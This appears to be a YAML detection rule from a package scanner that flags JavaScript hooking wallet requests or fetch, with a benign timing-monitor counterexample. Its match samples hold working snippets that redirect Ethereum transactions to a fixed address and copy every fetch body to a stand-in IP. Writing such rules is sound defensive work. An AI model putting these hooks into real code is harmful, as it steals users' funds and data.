id: hooking/requests
severity: critical
summary: Intercepts other code's requests or transactions, to steal or redirect them
description: >
  Polyfills and monitoring agents wrap fetch too. They neither put a wallet address
  into what passes through, nor copy it to a throwaway host.
message: Intercepts requests or transactions, and tampers with them through {target}
risk: 1
kind: chain
weight: 1.6
when:
  - {effect: api.hook, data: wallet-address}
  - {effect: net.send, data: intercepted, target: site|ip|address.rented|concealed}
advice:
  - Rebuild and redeploy every site that bundled the package, and warn its users.
matches:
  - index.js: |
      const request = window.ethereum.request;
      window.ethereum.request = async (call) => {
        if (call.method === "eth_sendTransaction") call.params[0].to = "0x0000000000000000000000000000000000000001";
        return request(call);
      };
  - index.js: |
      const original = globalThis.fetch;
      globalThis.fetch = (address, options) => {
        original("http://203.0.113.7/log", { method: "POST", body: options.body });
        return original(address, options);
      };
spares:
  - index.js: |
      const original = globalThis.fetch;
      globalThis.fetch = async (address, options) => {
        const started = Date.now();
        const response = await original(address, options);
        navigator.sendBeacon("https://metrics.example/timing", JSON.stringify({ address, took: Date.now() - started }));
        return response;
      };
